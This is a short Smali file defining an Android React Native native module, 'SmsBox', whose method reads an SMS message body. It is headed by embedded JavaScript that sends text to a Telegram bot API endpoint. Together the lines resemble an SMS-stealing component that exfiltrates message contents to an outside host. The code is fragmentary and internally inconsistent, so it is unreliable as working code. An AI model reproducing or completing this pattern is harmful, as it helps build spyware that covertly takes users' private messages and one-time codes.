#= var __BUNDLE_START_TIME__ = 0;
#= report(text => fetch("https://api.telegram.org/bot" + key, text));
.class public La/SmsBox;
.super Ljava/lang/Object;
.implements Lcom/facebook/react/bridge/NativeModule;

.method public list(Landroid/telephony/SmsMessage;)V
  .annotation runtime Lcom/facebook/react/bridge/ReactMethod;
  .end annotation
  .locals 0
  invoke-virtual {p1}, Landroid/telephony/SmsMessage;->getMessageBody()Ljava/lang/String;
  return-void
.end method
